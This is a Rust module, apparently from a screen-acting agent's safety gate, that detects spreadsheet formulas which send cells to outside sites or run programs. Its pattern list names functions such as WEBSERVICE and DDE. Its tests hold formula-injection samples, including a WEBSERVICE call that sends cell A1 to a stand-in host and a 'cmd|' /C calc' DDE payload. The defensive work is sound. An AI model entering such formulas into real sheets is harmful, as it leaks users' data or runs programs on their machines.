//! Formulas that reach outside their sheet, and so can send its cells away or run a program.

use std::sync::LazyLock;

use regex::Regex;

use super::edits::{Edit, Input};
use super::history::GateContext;
use super::origin::Origin;
use super::{Concern, Risk};
use crate::action::Gesture;
use crate::apps::AppKind;
use crate::lexicon::editing;
use crate::screen::{Flags, Role, WindowKind};
use crate::text;
use crate::words::{fold, words};

/// Functions of Calc, Excel, Numbers and Google Sheets, folded, in the languages that the gate reads.
/// `INDIRECT` is one because the reference that it builds may be to another file.
const FUNCTIONS: &str = r"webservice|servi(?:co|cio|zio|ce)\.?web|webdienst|dde|rtd|rdt|call|register(?:\.id)?|exec|py|copilot
    |hyperlink|hiperligacao|hiperlink|hipervinculo|lien[._]hypertexte|colleg\.ipertestuale
    |import(?:xml|html|data|feed|range|text|csv)|ima(?:ge|gem|gen)|immagine|bild|google(?:translate|finance)|translate|stockhistory
    |indirect|indirecto|indireto|indirekt|indiretto";

static OUTSIDE: LazyLock<Regex> = LazyLock::new(|| {
    let call = format!(r"(?:^|[^a-z0-9_])(?:{FUNCTIONS})\s*\(");
    // An address in a string, another file's cells in Calc's and Excel's ways, and a DDE link.
    let references = r#"["'](?:[a-z]+://|\\\\) | '[^']+'\# | \[[^\]]+\.(?:xl|od|csv)\w*\] | \w\s*\|.*!"#;
    Regex::new(&format!("(?x){call}|{references}")).expect("a fixed pattern is valid")
});

fn names_the_outside(text: &str) -> bool {
    OUTSIDE.is_match(&fold(text))
}

fn reaches_outside(cell: &str) -> bool {
    fold(cell).starts_with(['=', '+', '-', '@']) && names_the_outside(cell)
}

/// `earlier` is what single keys have just put in the same place.
pub fn concern(earlier: &str, input: &Input, context: &GateContext) -> Option<Concern> {
    let screen = input.screen;
    let has_grid = screen.elements.iter().any(|it| it.is(Flags::IN_GRID));
    // A sheet in a browser is no grid to its tree, so only a word processor or an editor is safe.
    if !has_grid && input.kind == AppKind::Document {
        return None;
    }
    let field = input.field();
    let typed =
        input.text().map(|text| format!("{}{text}", earlier.rsplit(['\n', '\t']).next().unwrap_or_default()));
    let mut cells =
        typed.as_deref().into_iter().chain(input.text()).flat_map(|text| text.split(['\n', '\r', '\t']));
    if cells.any(reaches_outside) || (has_grid && may_wake(input, context)) {
        let why = text!(
            "This may enter a formula that reaches outside the sheet, which can send its cells to a site or run a program.",
            "Isto pode introduzir uma fórmula que sai da folha, e que pode enviar as células para um site ou executar um programa."
        );
        return Some(Concern::new(Risk::Formula, why));
    }

    let provenance = &context.history.provenance;
    let may_be_foreign = match &context.history.clipboard {
        Some(Origin::Site(_)) => true,
        Some(source) if *source == Origin::window(screen) => false,
        Some(source) => provenance
            .readings()
            .filter(|it| it.origin == *source)
            .any(|it| it.texts.iter().any(names_the_outside)),
        // A page can write to the clipboard when it is clicked.
        None => provenance.readings().any(|it| matches!(it.origin, Origin::Site(_))),
    };
    let why = text!(
        "What is pasted comes from outside, and may hold a formula that sends the sheet's cells away. Typing it keeps it as text.",
        "O que se cola vem de fora, e pode conter uma fórmula que envia as células da folha. Escrito, fica como texto."
    );
    (has_grid && field.is_some() && input.may(&Edit::Paste) && may_be_foreign)
        .then(|| Concern::new(Risk::Formula, why))
}

/// Whether an edit, or a dialog such as Find and Replace, may turn text into such a formula.
fn may_wake(input: &Input, context: &GateContext) -> bool {
    let screen = input.screen;
    let in_cell = input.field().is_some_and(|it| it.is(Flags::IN_GRID));
    let starts_over =
        matches!(input.gesture, Gesture::Type { .. } | Gesture::SetValue { .. } | Gesture::WriteCells(_))
            && in_cell;
    let editors = screen
        .elements
        .iter()
        .filter(|it| it.is(Flags::FOCUSED) || matches!(it.role, Role::Field | Role::Textarea));
    let edits = !starts_over && (input.text().is_some() || input.may(&Edit::Erase));
    if edits && editors.map(|it| it.text()).chain(input.text()).any(names_the_outside) {
        return true;
    }
    let in_dialog = screen.window.as_ref().is_some_and(|window| window.kind == WindowKind::Dialog);
    let rewrites = in_dialog && input.commands.iter().any(|label| !editing::DISMISS.starts(&words(label)));
    rewrites && context.history.provenance.typed_in(&screen.app.app).any(names_the_outside)
}

#[cfg(test)]
mod tests {
    use super::*;

    #[test]
    fn a_formula_reaches_outside_by_a_function_an_address_or_another_file() {
        for formula in [
            r#"=WEBSERVICE("http://a.example/?d="&A1)"#,
            " =1+len(webservice (B2))",
            "=SERVIÇOWEB(B2)",
            "＝WEBDIENST(B2)",
            "=_xlfn.WEBSERVICE(B2)",
            "+HYPERLINK(B2&A1;C1)",
            "@IMPORTXML(B2;C2)",
            "=INDIRECT(B2&A1)",
            "='file:///tmp/other.ods'#$Sheet1.A1",
            "=[Wages.xlsx]Sheet1!A1",
            "-2+3+cmd|' /C calc'!A0",
            r#"=DDE("soffice";B2;"A1")"#,
        ] {
            assert!(reaches_outside(formula), "{formula}");
        }
        for harmless in [
            "=SUM(A1:A9)",
            "=$'My sheet'.A1*1,23",
            r#"=IF(A1>0;"recall (yes)";"no")"#,
            "'=WEBSERVICE(B2)",
            "https://example.com/a",
            "- see https://example.com/a",
            "-12.5",
        ] {
            assert!(!reaches_outside(harmless), "{harmless}");
        }
    }
}
